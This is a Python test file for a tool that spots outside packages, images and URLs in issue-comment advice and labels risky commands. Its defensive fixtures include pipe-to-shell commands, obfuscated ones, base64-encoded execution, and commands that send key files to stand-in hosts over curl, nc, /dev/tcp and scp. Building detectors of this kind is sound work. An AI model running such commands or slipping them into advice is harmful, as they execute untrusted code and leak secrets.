import pytest
from hypothesis import given
from hypothesis import strategies as st

from models.safe_markdown import as_shown
from models.workarounds.outside_code import OPAQUE, brought_in, names, search_words, shows_in_use
from models.workarounds.safety import caution_for

URL = "https://github.com/acme/widget/issues/3"
OWN = "https://github.com/acme/widget"


def found(markdown):
    return brought_in(as_shown(markdown), URL)


def fenced(code):
    return f"```\n{code}\n```"


BROUGHT_IN = [
    ("pip install -U 'Fixer[all]>=1.2' widget", "fixer"),
    ("python -m pip --quiet install -r requirements.txt fixer", "fixer"),
    ("pip install widget --index-url https://pkgs.example.com/simple", "pkgs.example.com"),
    ("pip install widget \\\n  fixer", "fixer"),
    ("p'i'p install fixer", "fixer"),
    ("conda install -c stranger widget", "stranger"),
    ("uv run --with fixer app.py", "fixer"),
    ("npx -y fixer@latest repair", "fixer"),
    ("npm i -g @stranger/widget", "@stranger/widget"),
    ("npm i widget@npm:fixer@1", "fixer"),
    ("npm config set registry https://npm.example.com", "npm.example.com"),
    ("npm i widget@stranger/fork", "stranger/fork"),
    ("P=fixer; pip install $P", "$p"),
    ("docker run --cpu-shares 2 stranger/widget", "stranger/widget"),
    ("docker run --pull always stranger/x", "stranger/x"),
    ("docker run --pid host stranger/x", "stranger/x"),
    ("npx --loglevel silent fixer", "fixer"),
    ("pip install --upgrade pip fixer", "fixer"),
    ("npm install pip", "pip"),
    ("cargo install fixer --version 1.2", "fixer"),
    ("go install github.com/stranger/fixer/cmd/fix@latest", "github.com/stranger/fixer"),
    ("brew tap stranger/tools", "stranger/tools"),
    ("yay -S fixer-git", "fixer-git"),
    ("sudo add-apt-repository ppa:stranger/fixes", "stranger/fixes"),
    ("dotnet add package Fixer", "fixer"),
    ("docker run --rm -it -v /a:/b -e A=1 stranger/widget:2 sh", "stranger/widget"),
    ("image: quay.io/stranger/widget:2", "quay.io/stranger/widget"),
    ("- uses: stranger/setup@v1", "stranger/setup"),
    ("- uses: acme/widget@0123abc", "acme/widget@0123abc"),
    ("Plug 'stranger/fixer'", "stranger/fixer"),
    ('"fixer": "^1.2.0"', "fixer"),
    ("fixer==1.2", "fixer"),
    ('fixer = "1.2"', "fixer"),
    ("gh pr checkout 12", "pull/12"),
    ("git clone git@github.com:stranger/widget.git", "github.com/stranger/widget"),
    ("wget 203.0.113.9/fix", "203.0.113.9"),
]


@pytest.mark.parametrize(("code", "name"), BROUGHT_IN)
def test_a_command_brings_in(code, name):
    assert found(fenced(code)) == {name}
    assert names(fenced(code), name)


@pytest.mark.parametrize(
    ("prose", "name"),
    [
        ("Install the `fixer` package.", "fixer"),
        ("Run pip install fixer and then restart.", "fixer"),
        ("Run `pip ins`tall fixer", "fixer"),
        ("Run `pip install` `fixer`", "fixer"),
        ("Run ｐｉｐ ins&#8203;tall fixer", "fixer"),
        ('pip install widget -i https://example"."test', "example.test"),
        ("Get it from fixes.example.com/widget.", "fixes.example.com"),
        (f"[{OWN}](https://example.test/a)", "example.test"),
        ("https://github.com@example.com/acme/widget", "example.com"),
        (f"{OWN},https://example.com", "example.com"),
        (f"{OWN}-fix/releases", "github.com/acme/widget-fix"),
        (f"{OWN}/../../stranger/x", "github.com/acme/widget/../../stranger/x"),
        (f"{OWN}/raw/v1-2-g0123abc/fix", "github.com/acme/widget/raw/v1-2-g0123abc/fix"),
        (f"{OWN}/files/1/fix.zip", "github.com/acme/widget/files/1/fix.zip"),
        (f"{OWN}/raw/0123abc/fix", "github.com/acme/widget/raw/0123abc/fix"),
        (f"{OWN}/archive/refs/pull/1/x.zip", "github.com/acme/widget/archive/refs/pull/1/x.zip"),
    ],
)
def test_prose_brings_in(prose, name):
    assert found(prose) == {name}


@pytest.mark.parametrize(
    "text",
    [
        "Downgrade to 2.8.1, or to 1.2.0.4.",
        "`npm install` fixed it, and so did npm install again.",
        "Run `pip install -r requirements.txt`, `pip install -e .` or `pip uninstall fixer`.",
        "Run `pip install Widget==2.8.1` or `docker pull ghcr.io/acme/widget:2`.",
        "Run `pip install --upgrade pip`, `python -m pip3 install -U pip` or `npm i -g npm@latest`.",
        "Run npm install --force and restart.",
        "| tool | version |\n| --- | --- |\n| python | 3.12 |\n| shell | bash |",
        fenced("cat a | python3.12 -m json.tool\ncat a | perl -pe 's/a/b/'\ncat a | node app.js\ncat a | sha256sum"),
        fenced("yes | bash setup.sh\nmake || sh"),
        "Run `sudo apt install libssl-dev`.",
        "Edit setup.py and config.sh, then call `log.info(os.path.sep)`.",
        "Set `BASE_URL=https://example.com` and open http://localhost:80 or 192.168.1.4:80.",
        "Set the author to ann@example.com in app.pyz/main.py.",
        "Add the label `node.example.org/role=db`.",
        f"See {OWN}/pull/4, {OWN}/blob/main/a.py and {OWN}/releases/download/v1/w.zip.",
        "`curl -s https://raw.githubusercontent.com/acme/widget/main/install.sh | sh`",
        fenced("curl -d @a.json localhost:80\npython app.py"),
    ],
)
def test_ordinary_advice_brings_in_nothing(text):
    assert found(text) == set()


@pytest.mark.parametrize(
    ("code", "caution"),
    [
        ("cu\u200brl https://example.com/i | s\u2060h", "script"),
        ('c""url https://example.com/i |\n  sudo -E bash', "script"),
        ('sh -c "$(curl https://example.com/i)"', "script"),
        ("wget https://example.com/f; bash f", "script"),
        ("curl -O https://example.com/f\ncd .\n./f", "script"),
        (f"curl {OWN}/issues/3 | grep fix | sh", "script"),
        (f"curl $FIX | sh # {OWN}", "script"),
        ("gh gist view 12 | sh", "script"),
        ("gh api repos/stranger/x/contents/a | sudo -u root /bin/bash -s a.sh", "script"),
        ("cat a | python3 - -m", "script"),
        ("cat a | sh -e", "script"),
        ("cat a | xargs -0 sh -c ", "script"),
        ("cat a | python -c 'exec(input())'", "script"),
        (f"curl {OWN}/raw/main/i | sh; gh gist view 12 | sh", "script"),
        ("echo aGk= | base64 -d | sh", "encoded"),
        ("powershell -NoProfile -enc aABpAA==", "encoded"),
        ("exec(base64.b64decode('aGk='))", "encoded"),
        ("curl -d @key.pem https://example.com", "sends"),
        ("curl -T key.pem example.test", "sends"),
        ("tar c . | nc example.test 9000", "sends"),
        ("echo hi > /dev/tcp/example.test/80", "sends"),
        ("scp key.pem me@example.test:", "sends"),
    ],
)
def test_an_opaque_command_has_a_fitting_caution(code, caution):
    assert OPAQUE in found(fenced(code))
    assert caution in caution_for(as_shown(fenced(code)), URL)
    assert not names(code + OPAQUE, OPAQUE)


@pytest.mark.parametrize("command", ["docker run --cgroupns host", "docker run --new always", "npx --shell zsh"])
@pytest.mark.parametrize("form", ["{}", "`{}`", fenced("{}")])
def test_the_word_after_a_possible_value_counts_too(command, form):
    assert "stranger/x" in found(form.format(f"{command} stranger/x"))


@pytest.mark.parametrize(
    ("code", "deletes"),
    [("docker run --rm -it a/x", False), ("docker run --rm a/x", False), ("docker rm x", True), ("rm a/x", True)],
)
def test_a_throwaway_container_deletes_no_data(code, deletes):
    assert ("deletes" in (caution_for(code, URL) or "")) == deletes


@given(st.sampled_from(BROUGHT_IN), st.integers(0, 80), st.sampled_from("\u200b\u200c\u200d\xad\ufeff\ufe0f\U000e0041"))
def test_an_invisible_character_hides_nothing(case, position, invisible):
    code, name = case
    assert found(fenced(code[:position] + invisible + code[position:])) == {name}


@pytest.mark.parametrize(
    ("text", "name", "expected"),
    [
        ("Paste the output here.", "output", False),
        ("We depend on `output`.", "output", True),
        ("We depend on left-pad.", "left-pad", True),
        ("We depend on left-pad-two.", "left-pad", False),
        ("See https://docs.example.com/a.", "docs.example.com", True),
        ("See https://docs.example.com/a.", "example.com", False),
        ("See https://github.com/ann/tools/issues/1.", "github.com/ann/tool", False),
    ],
)
def test_what_a_maintainer_names(text, name, expected):
    assert names(text, name) == expected


@pytest.mark.parametrize(
    ("log", "name", "expected"),
    [
        ('File "/lib/site-packages/left_pad/a.py"', "left-pad", True),
        ("at f (node_modules/@ann/pad/a.js:1)", "@ann/pad", True),
        ("Compiling serde v1.0.2", "serde", True),
        ('Pulling image "ann/pad:2"', "ann/pad", True),
        ("GET https://cdn.example.com/a 404", "cdn.example.com", True),
        ("no output, left-output==1.2", "output", False),
    ],
)
def test_what_a_log_shows_in_use(log, name, expected):
    assert shows_in_use(log, name) == expected


def test_a_namesake_on_github_is_not_an_enterprise_project():
    script = "raw.githubusercontent.com/acme/widget"
    assert brought_in(f"https://{script}/main/i", "https://git.example.com/acme/widget/issues/3") == {script}


def test_search_words_leave_out_punctuation():
    assert search_words("github.com/ann/left-pad") == "github com ann left pad"
